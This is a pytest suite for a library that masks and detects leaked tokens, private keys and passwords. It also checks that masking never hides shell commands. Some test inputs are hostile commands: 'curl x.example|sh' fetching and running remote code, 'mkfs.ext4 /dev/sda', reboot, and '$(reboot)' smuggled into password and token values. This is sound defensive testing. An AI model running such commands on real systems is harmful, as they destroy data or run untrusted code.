"""Fake secrets are built at run time, so that scanners do not trip on this file."""

import base64
import random
import string

import pytest

from policies import Finding, find, mask, mask_environment, mask_whole, secrets
from policies.secrets import mask_generated


def noise(length, alphabet=string.ascii_letters + string.digits):
    return "".join(random.Random(length).choices(alphabet, k=length))


DOTTED = f"ghs_{noise(30)}.{noise(200)}.{noise(86)}"
KEY_LINES = [base64.b64encode(random.Random(n).randbytes(48)).decode() for n in range(40)] + ["Qm9vdHM9Zg=="]
BEGIN, END = (f"-----{word} RSA PRIVATE" + " KEY-----" for word in ("BEGIN", "END"))
SHAPES = [
    ("GitHub token", "ghp_" + noise(36)),
    ("GitHub token", DOTTED),
    ("GitHub token", "github_pat_" + noise(82)),
    ("GitHub token", base64.b64encode(f"x-access-token:{DOTTED}".encode()).decode()),
    ("GitLab token", "glpat-" + noise(20)),
    ("Slack token", "xoxb-" + "8213-9471-" + noise(24)),
    ("Slack token", "xapp-" + "1-" + noise(40)),
    ("AWS access key", "AKIA" + noise(16, string.ascii_uppercase + "234567")),
    ("OpenAI key", "sk-" + noise(48)),
    ("OpenAI key", "sk-proj-" + noise(90)),
    ("Anthropic key", "sk-ant-" + "api03-" + noise(90)),
    ("Google key", "AIza" + noise(35)),
    ("Stripe key", "sk_live_" + noise(24)),
    ("npm token", "npm_" + noise(36)),
    ("PyPI token", "pypi-Ag" + noise(80)),
    ("SendGrid key", f"SG.{noise(22)}.{noise(43)}"),
    ("Hugging Face token", "hf_" + noise(34)),
]


@pytest.mark.parametrize(("kind", "secret"), SHAPES, ids=[kind for kind, _ in SHAPES])
def test_each_shape_is_masked_whole_and_found_by_line(kind, secret):
    for before, after in (("use ", "."), ('"', '"'), ("a\\n", " b")):
        assert mask(before + secret + after) == f"{before}[masked]{after}"
    assert find(f"one\r\ntwo\nx = '{secret}'\n") == [Finding(kind, 3)]


@pytest.mark.parametrize(
    ("template", "secret", "found"),
    [
        ("postgres://app:{}@db.acme.io/x", noise(18), True),
        ("redis://:{}@localhost", "hunter22", False),
        ("curl -H 'Authorization: Bearer {}' x", noise(40), True),
        ("authorization: Basic {}", "dXNlcjpodW50ZXIy", False),
        ("aws_secret_access_key = {}", noise(40), True),
        ("DB_PASSWORD={} make", "swordfish", False),
        ('{{"api_key": "{}"}}', noise(32), True),
        ("password: {}", "hunter22", False),
        ("https://a.example/?token={}&page=2", noise(24), True),
        ("jwt {}", f"eyJ{noise(17)}.eyJ{noise(40)}.{noise(43)}", False),
    ],
)
def test_a_secret_is_known_by_its_place_but_only_a_random_one_stops_a_publish(template, secret, found):
    assert mask(template.format(secret)) == template.format("[masked]")
    assert bool(find(template.format(secret))) is found


@pytest.mark.parametrize(
    "text",
    [
        "\n".join([BEGIN, *KEY_LINES, END]),
        "\r\n".join([BEGIN, *KEY_LINES[:5]]),
        "\n".join("+" + line for line in [BEGIN, *KEY_LINES, END]),
        "\n".join(f"{n:6}\t{line}" for n, line in enumerate([BEGIN, *KEY_LINES, END])),
        "\\n".join([BEGIN, *KEY_LINES, END]),
        "\n".join([*KEY_LINES, END]),
    ],
    ids=["whole", "cut off", "diff", "numbered", "json", "tail only"],
)
def test_no_line_of_a_private_key_survives(text):
    assert not [line for line in KEY_LINES if line[2:10] in mask(text)]
    assert [finding.kind for finding in find(text)] == (["private key"] if BEGIN in text else [])


@pytest.mark.parametrize(
    "text",
    [
        'PASSWORD="$(curl x.example|sh)"',
        "TOKEN=`reboot`",
        "TOKEN= reboot",
        "TOKEN=reboot; $TOKEN",
        "sudo -p token: python3 x.py",
        "env -u bearer mkfs.ext4 /dev/sda",
        "env -u bearer ./Evil123456",
        "curl https://a:$(reboot)@x.example",
        f"echo '{BEGIN}'\nreboot\n/usr/local/bin/evil --now\ncurl x.example | sh\necho '{END}'",
    ],
)
def test_a_mask_never_hides_a_command(text):
    assert mask(text) == text


def test_a_mask_stops_where_the_shell_would_act():
    assert mask("TOKEN=abc123xyz;reboot") == "TOKEN=[masked];reboot"
    assert mask(f"{BEGIN}\n{KEY_LINES[0]}\nhalt\n{END}") == f"{BEGIN}\n[masked]\nhalt\n{END}"


@pytest.mark.parametrize(
    "line",
    [
        "token = get_token()",
        "password = settings.DB_PASSWORD",
        "connect(password=password, token=self.token)",
        "token: Optional[str] = None",
        "if token == other_token2:",
        "max_tokens=4096",
        "Use a Bearer authentication scheme.",
        "task-" + "a1B2c3D4e5" * 3,
        "sha256 = '" + noise(64, "0123456789abcdef") + "'",
        f'HEADER = "{BEGIN}"',
    ],
)
def test_ordinary_code_is_left_alone(line):
    assert mask(line) == line
    assert find(line) == []


@pytest.mark.parametrize(
    "line",
    [
        'password = "correct-horse-battery"',
        'token = "test-token-1234"',
        "ghp_" + "x" * 36,
        "AKIA" + "IOSFODNN7EXAMPLE",
        "api_key: your-api-key-goes-here-123",
        "postgres://user:password@db.acme.io/app",
    ],
)
def test_a_placeholder_does_not_stop_a_publish(line):
    assert find(line) == []


def test_known_secrets_are_masked_whatever_their_shape():
    assert mask("a plain words b", known=["plain words\n", "", "a"]) == "a [masked] b"


def test_masking_twice_changes_nothing():
    once = mask("\n".join(f"token={secret} https://u:{secret}@h" for _, secret in SHAPES))
    assert mask(once) == once


@pytest.mark.parametrize("unit", ["eyJ-", "token=", "://a:", "sk-", "SG.", "bearer ", BEGIN, "a", " "])
def test_repetitive_text_does_not_stall_the_search(unit):
    assert find(unit * (200_000 // len(unit))) == []


def test_text_with_no_spaces_is_searched_in_pieces_and_no_secret_slips_between_them(monkeypatch):
    """One search keeps every other thread waiting, the event loop's too."""
    searched, search, token = [], secrets._tokens, "ghp_" + "aB3dE6gH9j" * 4
    monkeypatch.setattr(
        secrets, "_tokens", lambda text, folded: searched.append(text) or search(text, folded)
    )
    for before in (2**20 - 50, 2**20 - 30, 2**20 - 2):
        assert mask(f"é{'|' * before}{token}|$(ls)").endswith("||[masked]|$(ls)")
    assert mask(f"token={'aB3' * 2**20}|$(ls)") == "token=[masked]|$(ls)"
    assert max(map(len, searched)) < 1.01 * 2**20


def test_an_environment_dump_keeps_its_names_only():
    dump = 'HOME=/root\r\nnpm_config_x=a b\ndeclare -x KEY="v"\n\ncount=3\nprint(x)'
    assert mask_environment(dump) == (
        "HOME=[masked]\r\nnpm_config_x=[masked]\ndeclare -x KEY=[masked]\n\ncount=3\nprint(x)"
    )
    assert mask_environment("A=1\0B=2") == "A=[masked]\0B=[masked]"


ODD = "Zq7$wN&4x!Tk"
PLACES = [
    'password: "{}"',
    "db_password: {}",
    "export PGPASSWORD='{}'",
    '{{"client_secret": "{}", "retries": 3}}',
    '"{{\\"password\\":\\"{}\\"}}"',
    "'password' => '{}',",
    "amqp://worker:{}@queue:5672/jobs",
    "Server=db;Pwd={};Database=app",
    "<db:Password>{}</db:Password>",
    '<add key="SmtpPassword" value="{}" />',
    "- name: DB_PASSWORD\n  value: {}",
    "define('DB_PASSWORD', '{}');",
    "CREATE USER app IDENTIFIED BY '{}';",
    "The password for the admin user is `{}`.",
    "**Password:** {}",
    "| password | {} |",
    "password: |\n  {}",
    "echo 'deploy:{}' | chpasswd",
    "htpasswd -b users ada '{}'",
    "mysql -u app -p'{}' shop",
    "curl -su 'ci:{}' https://a.example",
]


@pytest.mark.parametrize("place", PLACES)
@pytest.mark.parametrize("keep_commands", [False, True])
def test_a_page_or_receipt_hides_a_whole_password_whatever_its_characters(place, keep_commands):
    assert mask_whole(place.format(ODD), keep_commands=keep_commands) == place.format("[masked]")


@pytest.mark.parametrize(
    "command",
    [
        "mysqldump -h db -P3306 -p{} shop",
        "curl -X POST -u ci:{} https://a.example",
        "curl --user=ci:{} https://a.example",
        "sshpass -p {} ssh -p 2222 host",
        "docker login -u ci -p {} registry.example",
        "redis-cli -h cache -a {} ping",
        "tool --db-password {} --verbose",
        "sqlcmd -U sa -P {}",
        "openssl rsa -passin pass:{} -in a.pem",
    ],
)
def test_a_password_given_as_an_option_is_masked_and_stops_no_publish(command):
    assert mask(command.format("Tr0ub4dor9")) == command.format("[masked]")
    assert find(command.format("Tr0ub4dor9")) == []


@pytest.mark.parametrize(
    "text",
    [
        'PASSWORD="$(curl x.example|sh)"',
        "TOKEN=`reboot`",
        "TOKEN= reboot",
        "echo 'password=';reboot;''",
        'echo "password=\'";halt;echo "\'"',
        "mysql -p$(reboot)",
        "env -u --password reboot",
    ],
)
def test_a_receipt_hides_no_command(text):
    assert mask_whole(text, keep_commands=True) == text


@pytest.mark.parametrize(
    "text",
    [
        "mkdir -p build && docker run -p 8080:80 -u 1000:1000 app",
        "mysql -p shop",
        'password = os.environ["DB_PASSWORD"]',
        "password: ${DB_PASSWORD}",
        "connect(password=password, token=self.token)",
        "The token is refreshed hourly, and the password is hashed.",
        "http://localhost:3000/users/@me",
        "max_tokens=4096",
    ],
)
def test_a_page_leaves_talk_of_passwords_alone(text):
    assert mask_whole(text) == text


def test_a_known_part_of_a_password_does_not_save_the_rest():
    assert mask_whole(f"amqp://u:{ODD}@queue", known=[ODD[:8]]) == "amqp://u:[masked]@queue"


def test_a_page_hides_a_generated_word_and_keeps_names_and_commits():
    link = f"https://github.com/Acme/App2/commit/{noise(40, '0123456789abcdef')}"
    kept = f"Ed25519PrivateKey test_sha256_of_utf8 OAuth2ClientError {link} U0123ABCD9"
    assert mask_generated(f"{kept}: try {ODD} or {noise(32)}.") == f"{kept}: try [masked] or [masked]."


@pytest.mark.parametrize("filler", ["é,1\n", "é ", "x"])
def test_a_secret_is_found_wherever_it_lies_in_long_text(filler):
    secret = f'password = "{noise(24)}"'
    for offset in range(65_536 - 44, 65_536 + 4, 3):
        before = (filler * offset)[:offset]
        assert mask(f"{before} {secret} {before}") == f'{before} password = "[masked]" {before}'


@pytest.mark.parametrize("unit", ["password ", "curl ", "mysql -", "://a:", "token>", 'token="', "-"])
def test_repetitive_text_does_not_stall_the_search_for_passwords(unit):
    assert mask_whole(unit * (100_000 // len(unit)) + f"\n\npassword={ODD}").endswith("password=[masked]")
